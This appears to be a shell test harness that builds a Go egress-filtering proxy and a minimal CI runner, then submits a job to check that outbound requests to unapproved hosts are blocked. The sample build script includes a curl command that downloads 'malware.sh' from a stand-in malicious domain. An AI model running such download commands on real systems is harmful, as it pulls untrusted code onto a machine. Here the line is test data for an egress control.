cd /home/user; mkdir -p ci-system/{commits,workspace,logs}
cat >egress_proxy.go <<'X'
package main
import ("log";"net/http";"net/http/httputil")
func main(){
 p:=&httputil.ReverseProxy{Transport:&http.Transport{},Director:func(r *http.Request){r.URL.Scheme="http";r.URL.Host="127.0.0.1:9090"}}
 log.Fatal(http.ListenAndServe("127.0.0.1:8080",http.HandlerFunc(func(w http.ResponseWriter,r *http.Request){
  if r.Host=="allowed-registry.local"{p.ServeHTTP(w,r);return}
  w.WriteHeader(403);w.Write([]byte("BLOCKED"))
 })))
}
X
cat >ci_runner.go <<'X'
package main
import ("fmt";"os";"os/exec";"path/filepath";"strings";"time")
const base="/home/user/ci-system/"
func run(f,job string)error{
 d:=base+"workspace/"+job
 if e:=os.MkdirAll(d,0755);e!=nil{return e}
 if e:=exec.Command("tar","-xzf",f,"-C",d).Run();e!=nil{return e}
 b,e:=os.ReadFile(d+"/ci.txt");if e!=nil{return e}
 c:=exec.Command("sh","-c",strings.SplitN(string(b),"\n",2)[0]);c.Dir=d
 c.Env=append(os.Environ(),"http_proxy=http://127.0.0.1:8080")
 if e:=c.Start();e!=nil{return e}
 os.WriteFile(base+"logs/"+job+".pid",[]byte(fmt.Sprint(c.Process.Pid)),0644)
 return c.Wait()
}
func main(){
 size:=map[string]int64{}
 for ;;time.Sleep(250*time.Millisecond){
  fs,_:=filepath.Glob(base+"commits/*.tar.gz")
  for _,f:=range fs{
   s,e:=os.Stat(f);if e!=nil{continue}
   if s.Size()==0||size[f]!=s.Size(){size[f]=s.Size();continue}
   job:=strings.TrimSuffix(filepath.Base(f),".tar.gz");st:="SUCCESS"
   if run(f,job)!=nil{st="FAILED"}
   os.WriteFile(base+"logs/"+job+".status",[]byte(st),0644);os.Remove(f);delete(size,f)
  }
 }
}
X
for p in egress_proxy ci_runner; do go build -o $p $p.go; nohup /home/user/$p >/tmp/$p.log 2>&1 & done
for i in $(seq 50); do (: </dev/tcp/127.0.0.1/8080) 2>/dev/null && break; sleep .2; done
cd /tmp
printf '%s\n' 'curl -s http://allowed-registry.local/data.json > output.txt' 'curl -s http://evil-domain.com/malware.sh >> output.txt' >build.sh
printf 'sh build.sh' >ci.txt
tar czf /home/user/ci-system/commits/job-999.tar.gz build.sh ci.txt
cd /home/user/ci-system
for i in $(seq 50); do [ -f logs/job-999.status ] && break; sleep .2; done
tail logs/* workspace/*/output.txt
